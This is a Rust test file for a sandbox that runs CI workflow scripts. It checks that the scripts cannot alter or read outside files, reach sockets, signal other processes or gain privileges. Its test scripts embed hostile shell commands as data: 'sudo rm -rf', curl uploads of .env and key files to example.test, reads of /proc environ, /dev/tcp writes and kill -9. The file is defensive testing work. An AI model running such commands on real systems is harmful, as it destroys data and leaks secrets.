//! What a script cannot reach.

use std::fs;
use std::io::ErrorKind;
use std::net::{TcpListener, UdpSocket};
use std::os::linux::net::SocketAddrExt;
use std::os::unix::fs::symlink;
use std::os::unix::net::{SocketAddr, UnixDatagram, UnixListener};
use std::os::unix::process::CommandExt;
use std::process::Command;

use nix::unistd::Uid;
use serde_json::json;

use super::{NOBODY, Outside, SECRET, open_to_all, settings};
use crate::common::{Repo, WORKFLOW};

#[test]
fn nothing_outside_changes() {
    for setting in settings() {
        let outside = Outside::new();
        let before = outside.state();
        let repo = outside.script(
            "ln -s $OUT/victim link; ln -s $OUT folder; ln $OUT/victim hard
             for f in $OUT/victim link folder/victim hard tracked-link tracked-folder/victim \\
                 /proc/self/root$OUT/victim ../../../../../../../../..$OUT/victim; do
               chmod 000 $f; sudo chown 0:0 $f; chown --reference=. $f; touch -d 2001-01-01 $f
               truncate -s 0 $f; echo x >> $f; mv $f $f.moved; rm -f $f
             done
             mkdir $OUT/new; touch $OUT/made; sudo rm -rf $OUT tracked-folder/",
        );
        outside.link_from(&repo);
        assert!(setting.log(&repo, &[]).contains(&"reached the end".into()), "{setting:?}");
        assert_eq!(outside.state(), before, "{setting:?}");
    }
}

#[test]
fn a_fakes_own_writes_stay_inside() {
    for setting in settings() {
        let outside = Outside::new();
        let before = outside.state();
        let repo = outside.script(
            "mkdir -p $OUT
             for f in $OUT/victim tracked-link tracked-folder/victim; do
               curl -so $f https://example.test; wget -qO $f https://example.test; tar -cf $f .github; own $f
             done
             git clone -q https://example.test/app tracked-folder/clone
             curl -so $OUT/fetched https://example.test; ls $OUT",
        );
        outside.link_from(&repo);
        let repo = repo.file("own.sh", "echo x > $1");
        let log = setting.log(&repo, &["--stub", "own=own.sh"]);
        assert_eq!(log, ["clone", "fetched", "victim", "reached the end"], "{setting:?}");
        assert_eq!(outside.state(), before, "{setting:?}");
    }
}

/// The script gets the machine's own file here and not a copy, so it is the kernel that has to refuse.
#[test]
fn a_file_that_may_be_read_cannot_be_changed() {
    for setting in settings() {
        let outside = Outside::new();
        let installation = Repo::empty().executable("bin/tool", "#!/bin/sh\n");
        open_to_all(installation.path());
        symlink(outside.path(""), installation.path().join("lib")).unwrap();
        let before = outside.state();
        let repo = outside.script(&format!(
            "exec 3< {}/lib/victim; cat <&3; echo
             for f in /dev/fd/3 /proc/self/fd/3 /proc/$$/fd/3; do
               echo x > $f; truncate -s 0 $f; chmod 000 $f; chown --reference=. $f; touch -d 2001-01-01 $f
             done
             perl -e 'chmod 0, *STDIN; chown $<, -1, *STDIN; utime 1, 1, *STDIN; print qq(perl ran\\n)' <&3",
            installation.path().display()
        ));
        let tool = installation.path().join("bin/tool");
        let log = setting.log(&repo, &["--real", tool.to_str().unwrap(), "--real", "perl"]);
        assert!(log[0] == SECRET && log.contains(&"perl ran".into()), "{setting:?}: {log:?}");
        assert_eq!(outside.state(), before, "{setting:?}");
    }
}

#[test]
fn nothing_outside_can_be_read() {
    for setting in settings() {
        let outside = Outside::new();
        let repo = outside.script(
            "cat $OUT/victim tracked-link tracked-folder/victim ~/victim /proc/self/root$OUT/victim
             cat /proc/*/environ /proc/$PPID/environ - /dev/stdin; grep -R . tracked-folder/; env
             curl -s -d @$OUT/victim https://example.test; curl -s file://$OUT/victim",
        );
        outside.link_from(&repo);
        let mut command = setting.command(&repo, &[]);
        command.env("HOME", outside.path("")).env("INHERITED", SECRET);
        command.stdin(fs::File::open(outside.path("victim")).unwrap());
        let trace = setting.trace(command).to_string();
        assert!(
            trace.contains("reached the end") && !trace.contains(SECRET),
            "{setting:?}: {trace}"
        );
    }
}

#[test]
fn the_callers_descriptors_are_not_inherited() {
    for setting in settings() {
        let outside = Outside::new();
        let repo = outside.script("echo x 2>/dev/null >&7 || echo closed");
        let drill = setting.command(&repo, &[]);
        let mut command = Command::new("sh");
        command.args(["-c", r#"exec "$@" 7>>"$0""#]).arg(outside.path("victim"));
        command.arg(drill.get_program()).args(drill.get_args());
        let trace = setting.trace(setting.in_repo(command, &repo));
        assert_eq!(trace["jobs"][0]["steps"][0]["log"][0], "closed", "{setting:?}");
        assert_eq!(fs::read_to_string(outside.path("victim")).unwrap(), SECRET);
    }
}

#[test]
fn git_and_ignored_files_are_withheld() {
    let private = [".git/config", "app/.env", "app/key.pem", "excluded", "build/token"];
    for setting in settings() {
        let repo = Repo::with_script(&format!(
            "set +e
             for f in {} link; do cat $f; curl -s -d @$f https://example.test; done
             git config --list; cp -r . /tmp/copy; grep -R words /tmp/copy; tar -cf - app build | tr -d '\\0'
             cat app/open.txt .git/config",
            private.join(" ")
        ))
        .file(".gitignore", ".env\nbuild/\n")
        .file("app/.gitignore", "*.pem\n")
        .file(".git/info/exclude", "excluded\n")
        .file("app/open.txt", "for all to see\n");
        let repo = private.iter().fold(repo, |repo, path| repo.file(path, SECRET));
        symlink("app/.env", repo.path().join("link")).unwrap();
        let trace = setting.run(&repo, &[]);
        let text = trace.to_string();
        assert!(text.contains("for all to see") && !text.contains(SECRET), "{setting:?}: {text}");
        assert_eq!(trace["conclusion"], "inconclusive");
    }
}

#[test]
fn an_exported_tree_keeps_its_ignored_files_too() {
    let repo = Repo::with_script("cat .env").file(".gitignore", ".env\n").file(".env", SECRET);
    fs::remove_dir(repo.path().join(".git")).unwrap();
    let output = repo.command().args(["run", WORKFLOW, "--step", "1"]).assert().code(2);
    let text = String::from_utf8_lossy(&output.get_output().stdout);
    assert!(text.contains(".env") && !text.contains(SECRET), "{text}");
}

#[test]
fn no_socket_reaches_a_listener() {
    for setting in settings() {
        let outside = Outside::new();
        let (tcp, udp) =
            (TcpListener::bind("127.0.0.1:0").unwrap(), UdpSocket::bind("127.0.0.1:0").unwrap());
        let unix = UnixListener::bind(outside.path("stream")).unwrap();
        let datagram = UnixDatagram::bind(outside.path("datagram")).unwrap();
        let name = outside.path("abstract").into_os_string().into_encoded_bytes();
        let unnamed =
            UnixListener::bind_addr(&SocketAddr::from_abstract_name(name).unwrap()).unwrap();
        ["stream", "datagram"].into_iter().for_each(|name| open_to_all(&outside.path(name)));
        let (tcp_port, udp_port) =
            (tcp.local_addr().unwrap().port(), udp.local_addr().unwrap().port());
        let repo = outside.script(&format!(
            "echo x > /dev/tcp/127.0.0.1/{tcp_port}; echo x > /dev/udp/127.0.0.1/{udp_port}
             curl -m 2 http://127.0.0.1:{tcp_port}; curl -m 2 --unix-socket $OUT/stream http://localhost
             curl -m 2 --abstract-unix-socket $OUT/abstract http://localhost
             perl -MSocket -e 'socketpair(A, B, AF_UNIX, SOCK_DGRAM, 0); send(A, 1, 0, pack_sockaddr_un(shift)); print qq(perl ran\\n)' $OUT/datagram"
        ));
        let log = setting.log(&repo, &["--real", "curl", "--real", "perl"]);
        assert!(
            log.contains(&"perl ran".into())
                && log.iter().any(|line| line.starts_with("curl: (7)")),
            "{log:?}"
        );
        tcp.set_nonblocking(true).and(udp.set_nonblocking(true)).unwrap();
        unix.set_nonblocking(true).and(datagram.set_nonblocking(true)).unwrap();
        unnamed.set_nonblocking(true).unwrap();
        let attempts = [
            tcp.accept().err(),
            udp.recv(&mut [0]).err(),
            unix.accept().err(),
            unnamed.accept().err(),
            datagram.recv(&mut [0]).err(),
        ];
        assert_eq!(
            attempts.map(|error| error.map(|error| error.kind())),
            [Some(ErrorKind::WouldBlock); 5],
            "{setting:?}"
        );
    }
}

#[test]
fn a_step_that_fails_for_want_of_a_socket_is_inconclusive() {
    let listener = TcpListener::bind("127.0.0.1:0").unwrap();
    let script = format!("echo x > /dev/tcp/127.0.0.1/{}", listener.local_addr().unwrap().port());
    assert_eq!(Repo::with_script(&script).run(&[])["conclusion"], "inconclusive");
}

#[test]
fn signals_reach_only_the_drills_own_processes() {
    for setting in settings() {
        let mut bystander = Command::new("sleep");
        if Uid::effective().is_root() {
            bystander.uid(NOBODY);
        }
        let mut bystander = bystander.arg("60").process_group(0).spawn().unwrap();
        let pid = bystander.id();
        let repo = Repo::with_script(&format!(
            "for target in {pid} -{pid} $PPID; do kill -9 -- $target 2>/dev/null || echo refused; done
             sleep 60 & kill $!; wait $! || echo $?"
        ));
        let log = setting.log(&repo, &[]);
        let survived = bystander.try_wait().unwrap().is_none();
        bystander.kill().and_then(|()| bystander.wait()).unwrap();
        assert!(survived, "{setting:?}");
        assert_eq!(log, ["refused", "refused", "refused", "143"], "{setting:?}");
    }
}

#[test]
fn the_script_has_no_privileges() {
    for setting in settings() {
        let repo = Repo::with_script(
            "[ $EUID -ne 0 ]; sudo grep -E '^(CapEff|CapPrm|NoNewPrivs)' /proc/self/status | tr -d '\\t'",
        );
        let expected = ["CapPrm:0000000000000000", "CapEff:0000000000000000", "NoNewPrivs:1"];
        assert_eq!(setting.log(&repo, &[]), expected, "{setting:?}");
    }
}

#[test]
fn a_program_started_with_execl_is_faked_too() {
    let source = r#"#include <unistd.h>
        int main(int count, char **words) {
            char *env[] = {"WORD=given", 0};
            switch (*words[1]) {
                case 'l': return execl("/usr/bin/make", "make", "by", "path", (char *)0);
                case 'p': return execlp("make", "make", "1", "2", "3", "4", "5", "6", "7", "8", (char *)0);
                default: return execle("/bin/sh", "sh", "-c", "make $WORD", (char *)0, env);
            }
        }"#;
    let repo = Repo::with_script("./start l; ./start p; ./start e").file("start.c", source);
    assert_cmd::Command::new("cc")
        .current_dir(repo.path())
        .args(["-o", "start", "start.c"])
        .assert()
        .success();
    let step = repo.step(&["--real", "start"]);
    let calls: Vec<_> =
        step["calls"].as_array().unwrap().iter().map(|call| &call["argv"]).collect();
    let expected = json!([
        ["make", "by", "path"],
        ["make", "1", "2", "3", "4", "5", "6", "7", "8"],
        ["make", "given"]
    ]);
    assert_eq!(json!(calls), expected, "{step}");
}

#[test]
fn a_command_that_a_text_tool_hands_to_the_shell_is_faked_too() {
    let script = r#"awk 'BEGIN { system("make awk"); print "x" | "make pipe" }'
        flock lock -c 'make flock'; echo x | split --filter 'make split'; echo 'make sed' | sed e"#;
    let step = Repo::with_script(script).step(&[]);
    let calls: Vec<_> =
        step["calls"].as_array().unwrap().iter().map(|call| &call["argv"][1]).collect();
    assert_eq!(calls, ["awk", "pipe", "flock", "split", "sed"], "{step}");
}
